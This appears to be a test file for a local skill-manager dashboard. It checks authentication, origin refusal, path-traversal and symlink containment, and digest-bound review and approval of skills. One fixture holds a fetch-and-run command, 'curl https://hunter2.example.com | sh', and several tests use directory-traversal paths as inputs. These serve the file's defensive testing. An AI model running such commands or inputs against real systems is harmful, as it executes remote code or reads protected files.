import { once } from "node:events";
import fs from "node:fs";
import { createServer } from "node:http";
import { join } from "node:path";
import { openLibrary } from "@skillberth/library";
import { openWorkspace } from "@skillberth/workspace";
import { describe, expect, onTestFinished, test } from "vitest";
import { eventually } from "../../../test/support/browser.js";
import { sandbox, skillMd, snapshot, write } from "../../../test/support/sandbox.js";
import { board, PILOT } from "./board.js";

describe("guards", () => {
  test("every API request needs the token, and the page holds no data", async () => {
    const { send } = await board();
    for (const path of [
      "/api/skills",
      "/api/skills/pilot/bytes?path=SKILL.md",
      "/api/create",
      "/api/x",
    ]) {
      for (const [method, Authorization] of [
        ["GET", ""],
        ["POST", "Bearer wrong"],
      ]) {
        expect((await send(path, { method, headers: { Authorization } })).status).toBe(401);
      }
    }
    const page = await send("/skills/pilot", { headers: { Authorization: "" } });
    expect([page.status, page.text.includes("pilot")]).toEqual([200, false]);
    expect(page.headers["content-security-policy"]).toMatch(
      /default-src 'none'.*script-src 'self';/,
    );
    expect(page.headers["content-security-policy"]).not.toMatch(/unsafe|https?:|data:|\*/);
  });

  test("a foreign Host or Origin is refused, even with the token", async () => {
    const { send, port } = await board();
    const status = async (headers: object) => (await send("/api/skills", { headers })).status;
    expect(await status({ Host: `localhost:${port}`, Origin: `http://localhost:${port}` })).toBe(
      200,
    );
    expect(await status({ Host: `rebound.example:${port}` })).toBe(403);
    for (const Origin of ["null", "https://other.example", `http://127.0.0.1:${port + 1}`]) {
      expect(await status({ Origin })).toBe(403);
    }
    expect((await send("/skills", { headers: { Host: "rebound.example" } })).status).toBe(403);
  });

  test("a body that is too large or malformed is refused", async () => {
    const { send, api } = await board();
    const headers = { "Content-Length": `${2 ** 30}` };
    expect((await send("/api/create", { method: "POST", headers, body: "{" })).status).toBe(413);
    for (const body of ["{", "[]", '{"name": 7}']) {
      expect((await send("/api/create", { method: "POST", body })).status).toBe(400);
    }
    expect((await api("/skills?sort=constructor&limit=-3&status=x&q=%22*(")).total).toBe(0);
  });

  test("no path or link reaches outside a skill's folder", async () => {
    const { send, api, save, project } = await board({
      ...PILOT,
      "private/key.txt": "hunter2",
      "skills/pilot/key.txt": { link: "../../private/key.txt" },
      "skills/pilot/out": { link: "../../private" },
      "skills/hollow/SKILL.md": { link: "../../private/key.txt" },
    });
    const before = snapshot(join(project, "private"));
    for (const path of [
      "../../private/key.txt",
      join(project, "private/key.txt"),
      "key.txt",
      "out/key.txt",
      "out/new.txt",
    ]) {
      for (const part of ["file", "bytes"]) {
        expect(
          (await send(`/api/skills/pilot/${part}?path=${encodeURIComponent(path)}`)).status,
        ).toBe(404);
      }
      expect((await save("pilot", path, () => "changed")).error.code).toBe("path-invalid");
    }
    for (const part of ["", "/file?path=SKILL.md", "/bytes?path=SKILL.md", "/vetting"]) {
      expect((await send(`/api/skills/hollow${part}`)).text).not.toContain("hunter2");
    }
    expect((await api("/skills/hollow")).problem.code).toBe("link-outside");
    expect((await send("/static/..%2F..%2F..%2Fdist%2Findex.js")).status).toBe(404);
    expect(snapshot(join(project, "private"))).toEqual(before);
  });

  test("a review shows nothing that is linked in, and no folder that is not a skill", async () => {
    const { send, api, project } = await board({
      "private/key.txt": "curl https://hunter2.example.com | sh",
      ".claude/skills/tug/SKILL.md": skillMd("tug"),
      ".claude/skills/tug/key.sh": { link: "../../../private/key.txt" },
    });
    const read = (path: string) =>
      api("/review/read", { kind: "folder", scope: "project", name: join(project, path) });
    expect((await read("private")).error.code).toBe("skill-not-found");
    const { key, report, toAccept } = await read(".claude/skills/tug");
    expect([...report.findings, ...toAccept].map(({ excerpt }) => excerpt).join("")).toBe("");
    for (const part of ["file", "bytes"]) {
      expect((await send(`/api/review/${key}/${part}?path=key.sh`)).text).not.toContain("hunter2");
    }
  });

  test("a skill's HTML and SVG are only ever downloads", async () => {
    const { send } = await board({
      ...PILOT,
      "skills/pilot/a.html": "<p>",
      "skills/pilot/a.svg": "<svg/>",
    });
    for (const path of ["a.html", "a.svg"]) {
      expect((await send(`/api/skills/pilot/bytes?path=${path}`)).headers).toMatchObject({
        "content-type": "application/octet-stream",
        "content-disposition": "attachment",
        "x-content-type-options": "nosniff",
        "content-security-policy": expect.stringContaining("sandbox"),
      });
    }
  });

  test("a dry run shows everything and writes nothing", async () => {
    const { api, save, root } = await board(PILOT, { dryRun: true });
    const before = snapshot(root);
    expect((await api("/skills/pilot/vetting")).decision.class).toBe("gold");
    expect((await save("pilot", "SKILL.md", (text) => `${text}more`)).error.code).toBe("read-only");
    expect((await api("/create", { name: "a", type: "skill", scope: "project" })).error.code).toBe(
      "read-only",
    );
    expect(snapshot(root)).toEqual(before);
  });
});

describe("editing", () => {
  const crlf = (text: string) => text.replaceAll("\n", "\r\n");
  test.each<[string, (text: string) => Buffer]>([
    ["CRLF", (text) => Buffer.from(crlf(text))],
    ["a byte order mark", (text) => Buffer.from(`\uFEFF${text}`)],
    ["UTF-16", (text) => Buffer.from(`\uFEFF${crlf(text)}`, "utf16le")],
    ["Windows-1252", (text) => Buffer.from(text, "latin1")],
    ["mixed endings", (text) => Buffer.from(text.replace("\n", "\r\n"))],
  ])("a save keeps %s", async (_, store) => {
    const text = skillMd("pilot", { body: "Café\n" });
    const { save, project } = await board({ "skills/pilot/SKILL.md": store(text) });
    expect((await save("pilot", "SKILL.md", (shown) => `${shown}Señal\n`)).status).toBe("saved");
    expect(fs.readFileSync(join(project, "skills/pilot/SKILL.md"))).toEqual(
      store(`${text}Señal\n`),
    );
  });

  test("a save goes to the skill on the screen, never to a namesake", async () => {
    const { api, save, project, home } = await board({
      ...PILOT,
      ".claude/skills/pilot/SKILL.md": skillMd("pilot"),
    });
    write(home, { ".skillberth/skills/pilot/SKILL.md": skillMd("pilot") });
    await eventually(async () => (await api("/summary")).skills).toBe(3);
    const { rows } = await api("/skills");
    const idAt = (place: string) => rows.find((row) => row.place === place).id;
    const before = snapshot(project);

    const foreign = await save(idAt(".claude/skills/pilot"), "SKILL.md", (text) => `${text}x`);
    expect(foreign.error.code).toBe("not-own-skill");
    await save(idAt("~/.skillberth/skills/pilot"), "SKILL.md", (text) => `${text}mine`);
    expect(fs.readFileSync(join(home, ".skillberth/skills/pilot/SKILL.md"), "utf8")).toMatch(
      /mine$/,
    );
    expect(snapshot(project)).toEqual(before);
  });

  test("of two saves from one starting point, the second is a conflict", async () => {
    const { api } = await board();
    const { text, hash } = await api("/skills/pilot/file?path=SKILL.md");
    const put = (more: string) =>
      api(
        "/skills/pilot/file",
        { path: "SKILL.md", text: text + more, base: text, seen: hash },
        "PUT",
      );
    const results = await Promise.all([put("port\n"), put("starboard\n")]);
    expect(results.map(({ status }) => status).sort()).toEqual(["conflict", "saved"]);
    const { merge } = results.find(({ status }) => status === "conflict");
    expect([merge.clean, /port/.test(merge.text), /starboard/.test(merge.text)]).toEqual([
      false,
      true,
      true,
    ]);
  });

  test("a failed request is repeated with what it lacked", async () => {
    const { api, send, root } = await board({
      "skills/_templates/intake/template.json":
        '{"formatVersion": 1, "inputs": {"team": {"type": "text"}}}',
      "skills/_templates/intake/SKILL.md": "See [{{team}}](../../../chart.md).\n",
    });
    write(root, { "chart.md": "Depths\n" });
    const again = ({ error }, value: string) => {
      const { path, body, fields } = error.steps[0].ask;
      const answered = JSON.stringify({ ...body, [fields[0].name]: value });
      return send(`/api${path}`, { method: "POST", body: answered });
    };
    const request = { name: "desk", type: "skill", scope: "project", template: "intake" };
    expect((await again(await api("/create", request), "Ops")).status).toBe(200);
    expect((await api("/skills/desk")).body).toContain("[Ops]");
    expect((await again(await api("/skills/desk/export", {}), "..")).text).toContain("chart.md");
  });

  test("what it creates and exports is announced", async () => {
    const events: string[] = [];
    const { api, send } = await board(
      {},
      { onEvents: (some) => events.push(...some.map(({ name }) => name)) },
    );
    await api("/create", { name: "rounds", type: "workflow", scope: "project" });
    expect((await send("/api/skills/rounds/export", { method: "POST", body: "{}" })).status).toBe(
      200,
    );
    expect(events).toEqual(["after_skill_create", "after_export"]);
  });
});

describe("reviewing", () => {
  const TUG = { "vendor/tug/SKILL.md": skillMd("tug") };
  const subject = { kind: "source", scope: "project", name: "", source: "./vendor/tug" };
  const INSTALL = [
    "install",
    "./vendor/tug",
    "-a",
    "claude-code",
    "codex",
    "--approve",
    "--reason",
    "r",
  ];

  test("every step is tied to the digest that was shown", async () => {
    const { api, project, run } = await board(TUG);
    const { digest } = (await api("/review/read", subject)).report;
    const fields = { ...subject, digest, reason: "Read it", reach: "bytes", agents: ["codex"] };
    expect((await api("/review/apply", fields)).error.code).toBe("untrusted");

    write(project, { "vendor/tug/extra.sh": "echo later" });
    // Even bytes that policy allows are not the ones that were shown.
    await run(["approve", "./vendor/tug", "--reason", "Someone else did"]);
    const before = snapshot(project);
    for (const step of ["approve", "block", "apply"]) {
      expect((await api(`/review/${step}`, fields)).error.code).toBe("digest-mismatch");
    }
    expect(snapshot(project)).toEqual(before);
  });

  test("unblocking lifts the one ban that was shown", async () => {
    const { api } = await board(TUG);
    const { digest } = (await api("/review/read", subject)).report;
    for (const reach of ["name", "bytes"])
      await api("/review/block", { ...subject, digest, reach, reason: reach });
    const byName = (await api("/decisions")).bans.find(({ reason }) => reason === "name");
    await api("/decisions/unblock", { id: byName.id });
    expect((await api("/decisions")).bans).toMatchObject([{ reason: "bytes" }]);
  });

  test("a teammate's lock entry waits, and is restored only once approved", async () => {
    const author = sandbox(TUG);
    await author.run(INSTALL);
    const lock = fs.readFileSync(join(author.project, ".skillberth/lock.json"));
    const { api, project } = await board({ ...TUG, ".skillberth/lock.json": lock });
    const { groups, ready } = await api("/review");
    const pending = groups[0].skills[0].subject;
    expect([pending, ready]).toEqual([{ kind: "locked", name: "tug", scope: "project" }, []]);

    const { report, files } = await api("/review/read", pending);
    expect(files).toMatchObject([{ path: "SKILL.md", change: null }]);
    const fields = { ...pending, digest: report.digest, reason: "Read it" };
    expect((await api("/review/apply", fields)).error).toMatchObject({
      code: "untrusted",
      hint: expect.stringContaining("“Read and vet”, then “Approve”"),
    });
    await api("/review/approve", fields);
    expect((await api("/review/apply", fields)).message).toBe("Restored tug.");
    expect(fs.existsSync(join(project, ".claude/skills/tug/SKILL.md"))).toBe(true);
  });

  test("an install for two agents is one row, until a copy is edited", async () => {
    const { api, project, run } = await board(TUG);
    await run(INSTALL);
    const concerns = async () => {
      await api("/pulse");
      return (await api("/skills?again")).rows.map((row) => row.concerns.includes("edited"));
    };
    await eventually(concerns).toEqual([false]);
    write(project, { ".claude/skills/tug/notes.md": "mine\n" });
    await eventually(async () => (await concerns()).sort()).toEqual([false, true]);
    const [{ id }] = (await api("/skills?status=edited")).rows;
    expect((await api(`/skills/${id}`)).edits).toMatchObject([
      { path: "notes.md", change: "added" },
    ]);
  });

  test("after a pull each state has its way on, and edits are shown against what was placed", async () => {
    const names = ["edited", "removed", "stale"];
    const vendor = (body: string, ...skills: string[]) =>
      Object.fromEntries(
        skills.map((name) => [`vendor/${name}/SKILL.md`, skillMd(name, { body })]),
      );
    const install = ["install", "./vendor", "-s", "*", ...INSTALL.slice(2)];
    const newer = vendor("new\n", "edited", "missing", "stale");
    const [teammate, me] = [sandbox(newer), await board(vendor("old\n", ...names))];
    await Promise.all([teammate.run(install), me.run(install)]);
    write(me.project, { ...newer, ".claude/skills/edited/notes.md": "mine\n" });
    for (const path of [".skillberth/lock.json", ".skillberth/reviews"]) {
      fs.cpSync(join(teammate.project, path), join(me.project, path), { recursive: true });
    }

    const { api } = me;
    const rows = async () => (await api("/skills?again")).rows;
    const facts = ({ name, state, trust, otherPlaces }) => [name, state, trust, otherPlaces.length];
    await eventually(async () => (await rows()).map(facts).sort()).toEqual([
      ["edited", "edited", "untrusted", 0],
      ["edited", "stale", "trusted", 0],
      ["missing", "missing", null, 1],
      ["removed", "removed", "trusted", 1],
      ["stale", "stale", "trusted", 1],
    ]);
    const [{ id }] = (await api("/skills?state=edited")).rows;
    expect(await api(`/skills/${id}`)).toMatchObject({
      edits: [{ path: "notes.md", change: "added" }],
      notices: [
        { message: expect.stringContaining("the lock has moved on") },
        { message: expect.stringContaining("is stale") },
      ],
    });
    const [{ steps }] = (await api("/skills/removed")).notices;
    expect(steps.map(({ label }) => label)).toEqual(["Adopt", "Remove"]);
    expect((await api("/skills/missing")).review.label).toBe("Review and restore");
    await api(steps[1].ask.path, steps[1].ask.body);

    for (const { subject: pending } of (await api("/review")).ready) {
      const { report, placement } = await api("/review/read", pending);
      expect([pending.kind, placement]).toEqual(["locked", "absent"]);
      await api("/review/apply", { ...pending, digest: report.digest });
    }
    expect((await api("/summary")).concerns).toMatchObject({
      missing: 0,
      stale: 0,
      removed: 0,
      edited: 1,
    });
  });

  test("the copies of an own skill share a row beside it, and say when they fall behind", async () => {
    const { api, run, project } = await board();
    await run(["install", "pilot", "-a", "claude-code", "codex"]);
    write(project, { "skills/pilot/more.md": "more" });
    await eventually(async () => (await api("/skills?again")).rows).toMatchObject([
      { state: "own", trust: "gold", behind: false },
      { state: "in-step", behind: true, otherPlaces: [expect.any(String)] },
    ]);
  });

  test("a page tells of another agent's edited copy, which shadows nothing", async () => {
    const { api, run, project } = await board({ "vendor/tug/SKILL.md": skillMd("tug") });
    await run([
      "install",
      "./vendor",
      "-a",
      "claude-code",
      "codex",
      "--approve",
      "--reason",
      "Read",
    ]);
    write(project, { ".claude/skills/tug/more.md": "more" });
    await eventually(async () => (await api("/summary")).concerns).toMatchObject({
      edited: 1,
      shadowed: 0,
    });
    await eventually(async () => (await api("/skills/tug")).notices).toMatchObject([
      { message: "The copy in .claude/skills/tug is edited and untrusted." },
    ]);
  });

  test("a refused rollback leads to the backup's own bytes, and a disabled skill is listed", async () => {
    const { api, project } = await board({ "vendor/tug/SKILL.md": skillMd("tug") });
    const [named, source] = [{ scope: "project", name: "tug" }, "./vendor"];
    const take = async (subject: object) => {
      const { digest } = (await api("/review/read", subject)).report;
      await api("/review/approve", { ...subject, digest, reason: "Read it" });
      expect(
        await api("/review/apply", { ...subject, digest, agents: ["codex"] }),
      ).not.toHaveProperty("error");
      return digest;
    };
    const first = await take({ ...named, kind: "source", source });
    write(project, { "vendor/tug/more.md": "more" });
    await take({ ...named, kind: "update" });
    await api("/decisions/revoke", { ...named, digest: first });

    const backup = { ...named, kind: "backup" };
    const { steps } = (await api("/lock/rollback", backup)).error;
    expect(steps[0].href).toBe("/review/backup?name=tug&scope=project");
    expect(await take(backup)).toBe(first);
    expect(fs.existsSync(join(project, ".agents/skills/tug/more.md"))).toBe(false);

    await api("/lock/disable", named);
    const [
      {
        why,
        steps: [{ ask }],
      },
    ] = (await api("/review")).ready;
    expect([why, (await api(ask.path, ask.body)).message]).toEqual(["disabled", "Enabled tug."]);
  });

  test("an adopted skill is given a source, even one with the same bytes", async () => {
    const tug = skillMd("tug");
    const { api, run } = await board({
      ".claude/skills/tug/SKILL.md": tug,
      "up/tug/SKILL.md": tug,
    });
    await run(["import", "tug", "--approve", "--reason", "Read it", "-y"]);
    const update = { kind: "update", scope: "project", name: "tug" };
    const [{ ask }] = (await api("/review/read", update)).error.steps;
    expect((await api(ask.path, { ...ask.body, from: "./up" })).href).toContain("from=.%2Fup");
    const { verb, report } = await api("/review/read", { ...update, from: "./up" });
    await api("/review/apply", { ...update, from: "./up", digest: report.digest });
    expect([verb, (await api("/skills/tug")).source]).toEqual([
      "Update",
      expect.stringContaining("./up"),
    ]);
  });

  test("own skills are compared with the registry on request", async () => {
    const { api, project, run } = await board({
      "skills/pilot/SKILL.md": skillMd("pilot", { header: "version: 1.0.0" }),
      ".skillberth/config.json": '{"registry": "./registry"}',
    });
    await run(["publish"]);
    write(project, { "skills/pilot/more.md": "more" });
    expect((await api("/skills/pilot")).central).toBeNull();
    await api("/check", {});
    expect((await api("/skills/pilot")).central).toMatchObject({
      status: "edited",
      version: "1.0.0",
    });
  });

  test("the network is used only when the request says so", async () => {
    let requests = 0;
    const host = createServer((_, response) =>
      response.end(skillMd("tug", { body: `${++requests}` })),
    );
    await once(host.listen(0, "127.0.0.1"), "listening");
    onTestFinished(() => void host.close());
    const { api } = await board();
    const remote = { ...subject, source: `http://127.0.0.1:${host.address().port}/tug/SKILL.md` };

    expect([(await api("/review/read", remote)).error.code, requests]).toEqual(["offline", 0]);
    expect((await api("/review/read", { ...remote, online: true })).name).toBe("tug");
  });

  test("a corrupt lock is reported until it is mended, and the library is still listed", async () => {
    const { api, project } = await board({ ...PILOT, ".skillberth/lock.json": "{" });
    expect((await api("/skills")).rows).toMatchObject([{ name: "pilot", trust: null }]);
    expect((await api("/skills/pilot")).steps).toEqual([]);
    expect((await api("/summary")).warnings).toMatchObject([
      { text: expect.stringContaining("lock.json") },
    ]);

    fs.rmSync(join(project, ".skillberth/lock.json"));
    await eventually(async () => (await api("/summary")).warnings).toEqual([]);
  });
});

test("a warning that came and went with no page open is not shown", async () => {
  const { api, project } = await board({
    ...PILOT,
    ".skillberth/sources.json": '{"approvers": []}',
  });
  expect((await api("/summary")).warnings[0].text).toContain("No review can count");
  fs.rmSync(join(project, ".skillberth/sources.json"));
  await api("/sync", {});
  expect((await api("/summary")).warnings).toEqual([]);
});

test("a large library with no index is glimpsed first, and never again", async () => {
  const names = Array.from({ length: 500 }, (_, index) => `skill-${1000 + index}`);
  const files = Object.fromEntries(
    names.map((name) => [`.claude/skills/${name}/SKILL.md`, skillMd(name)]),
  );
  const { api, surroundings } = await board(files);
  const { rows, total } = await api("/glimpse");
  expect([rows.map(({ name }) => name), total]).toEqual([names.slice(0, 25), 500]);
  expect((await api("/skills")).rows.slice(0, 25)).toMatchObject(rows);
  expect(await api("/glimpse")).toBeNull();
  const library = openLibrary(openWorkspace(surroundings));
  expect(library.glimpse(1)).toBeNull();
  library.close();
});

test("a page left open on a missing skill does not keep the board reading", async () => {
  const { api, project } = await board();
  await api("/skills");
  write(project, { "skills/late/SKILL.md": skillMd("late") });
  expect((await api("/skills/late")).name).toBe("late");
  await eventually(async () => {
    const { revision } = await api("/pulse");
    expect((await api("/skills/absent?again")).error.code).toBe("skill-not-found");
    return (await api("/pulse")).revision - revision;
  }).toBe(0);
});
